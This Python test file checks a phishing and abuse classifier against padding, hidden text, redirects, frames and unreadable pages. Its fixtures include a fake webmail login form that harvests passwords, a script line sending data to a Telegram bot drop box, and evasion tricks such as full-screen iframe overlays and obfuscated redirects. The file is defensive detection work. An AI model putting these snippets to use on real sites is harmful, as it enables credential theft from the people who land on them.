"""A page is clean only if it was read, and padding hides nothing."""

import pytest

from classification.inputs import Page, ReportedPages
from classification.pages import outline
from scans.probes.contract import Document
from scans.probes.web import html_tree
from scans.probes.web.facts import WebFacts
from tests.classification.classifiers.sample_pages import BAKERY, PHISH, labels, page
from tests.classification.classifiers.web_facts import HTTP, reply, route

VERDICTS = {"abuse.phishing", "abuse.fake_shop", "abuse.flagged"}
WORDS = [f"{a}{b}{c}" for a in "bdfgklmnprst" for b in ("an", "el", "is", "or", "um") for c in "aeiouyxz"]
PROSE = "".join(f"<p>The {word} harbour grew when {word[::-1]} ships came for wool and salt.</p>" for word in WORDS)
PADDING = {
    "empty tags": "<i></i>" * 20_000,
    "nesting": "<div>" * 10_000,
    "comments": f"<!--{'x' * 2_100_000}-->",
    "whitespace": " &nbsp;\n" * 100_000,
    "scripts": f"<script>{'var a = 1;' * 50_000}</script>" * 2,
    "hidden text": f'<div style="display: none">{PROSE}</div>',
    "prose": PROSE,
    "one long line": "lorem ipsum " * 10_000,
    "links": "".join(f'<a href="/{word}/{n}">{word}</a>' for word in WORDS for n in range(5)),
    "fields": "".join(f'<input name="f{n}">' for n in range(2000)),
    "forms": '<form action="/search"><input name="q"></form>' * 200,
    "images": "".join(f'<img class="{word}" src="/{word}.png">' for word in WORDS),
}


@pytest.mark.parametrize("name", PADDING)
def test_padding_neither_hides_phishing_nor_costs_an_honest_page_its_verdict(name):
    def padded(html):
        parts = html.replace("</title>", "</title>\0").replace("<form", "\0<form").split("\0")
        return page(PADDING[name].join(parts) + PADDING[name] * (len(parts) == 2))

    assert labels(padded(PHISH))["abuse.phishing"] is True
    assert labels(padded(BAKERY))["abuse.flagged"] is False


@pytest.mark.parametrize("name", ["hidden text", "one long line", "links"])
def test_a_page_with_no_brand_is_found_behind_padding(name):
    html = "<p>Your mailbox is full. Verify your account.<form action=a.php><input name=email><input type=password>"
    assert labels(page(f"<title>Webmail</title>{PADDING[name]}{html}</form>{PADDING[name]}"))["abuse.phishing"] is True


def test_a_large_site_with_a_log_in_form_and_a_warning_elsewhere_is_clean():
    form = '<form action="/in">Name <input name="user"> Password <input type="password"></form>'
    html = f"<title>Harbour news</title>{form}{PROSE}<p>Police saw suspicious activity.</p>{PROSE}"
    assert labels(page(html))["abuse.phishing"] is False


def test_a_drop_box_is_found_deep_in_a_script():
    script = f"<script>{'var a = 1;' * 500}send('https://api.telegram.org/bot1/x')</script>"
    assert "chat bot" in " ".join(labels(page(PHISH + script))["abuse.phishing_reasons"])


@pytest.mark.parametrize(("module", "bound"), [(html_tree, "MAX_ELEMENTS"), (outline, "MAX_WHOLE_TEXT")])
def test_a_page_beyond_our_bounds_is_not_clean(monkeypatch, module, bound):
    monkeypatch.setattr(module, bound, 300)
    assert not VERDICTS & labels(page(BAKERY + PROSE)).keys()


UNREAD = {
    "cut short": page(BAKERY, truncated=True),
    "an app": page('<title>App</title><div id="app"></div><script src="/app.js"></script>'),
    "an app with a footer": page(f'<div id="root"> </div><script src="/app.js"></script>{BAKERY}'),
    "an inline script": page("<script>document.write(atob('PHA+'))</script>"),
    "a notice": page(f"<noscript><p>{'Turn on scripts. ' * 40}</p></noscript><script type=module src=a.js></script>"),
    "hidden filler": page(f"<div hidden>{PROSE}</div><script src=a.js></script>"),
    "a frameset": page('<title>Home</title><frameset><frame src="https://other.test/"></frameset>'),
    "only a frame": page('<h1>Welcome</h1><iframe src="/in/"></iframe>'),
    "an inline frame": page('<iframe srcdoc="<p>Hi"></iframe>'),
    "a frame over it": page(f'{BAKERY}<iframe src="/in/" style="position: fixed; width:100%; height:100%"></iframe>'),
    "a script that leaves": page(f"{BAKERY}<script>window.location.href = '/in/'</script>"),
    "a handler that leaves": page("<body onload=\"location.replace('/in/')\">"),
    "a slow refresh": page('<meta http-equiv="Refresh" content="8;URL=/in/"><p>One second.'),
    "a slow refresh by header": page("", "Refresh: 30; url=/in/"),
    "a quick refresh": page(f'<meta http-equiv="refresh" content="0; /in/">{PROSE}'),
    "a document": Page(Document("https://shop.test/", 200, (("content-type", "application/pdf"),), b"%PDF-1.4")),
}
READ = {
    "a script": f'{BAKERY}<script src="/site.js"></script>',
    "a map": f'{BAKERY}<p>Zo vindt u onze winkel.</p><iframe src="https://maps.test/"></iframe>',
    "a counter's frame": '<p>Hello</p><noscript><iframe src="https://count.test/"></iframe></noscript>',
    "data": '<p>Hello</p><script type="application/ld+json">{}</script>',
    "an app drawn by the server": f'<div id="root">{BAKERY}</div><script src="/app.js"></script>',
    "a refresh of itself": '<meta http-equiv="refresh" content="300"><p>Scores</p>',
    "a refresh without scripts": f'<noscript><meta http-equiv="refresh" content="0; url=/plain"></noscript>{PROSE}',
    "a session's end": f'<meta http-equiv="refresh" content="1800; url=/out">{PROSE}',
}


@pytest.mark.parametrize("name", UNREAD)
def test_an_unread_page_is_neither_clean_nor_a_placeholder(name):
    found = labels(UNREAD[name])
    assert not VERDICTS & found.keys()
    assert found["content.type"] == "content"


@pytest.mark.parametrize("name", READ)
def test_a_page_that_only_resembles_one_is_clean(name):
    assert labels(page(READ[name]))["abuse.flagged"] is False


@pytest.mark.parametrize("reported", [*UNREAD.values(), page("No", status=403)], ids=[*UNREAD, "withheld"])
def test_an_unread_reported_page_leaves_the_domain_open(reported):
    assert not {"abuse.phishing", "abuse.flagged"} & labels(page(BAKERY), ReportedPages((reported,))).keys()


def test_so_does_one_that_we_were_not_allowed_to_fetch():
    web = WebFacts((route(HTTP),) * 4, reported=(route(f"{HTTP}x", end="robots_denied"),), exchanges=(reply(),))
    assert "abuse.flagged" not in labels(page(BAKERY), web)


def test_what_was_read_of_a_page_that_was_cut_short_still_counts():
    found = labels(page(PHISH, truncated=True))
    assert (found["abuse.flagged"], found["web.title"]) == (True, "PayPal: sign in")


def test_nothing_is_claimed_of_a_body_that_could_not_be_decoded():
    assert labels(page("", "Content-Language: nl", truncated=True)) == {}
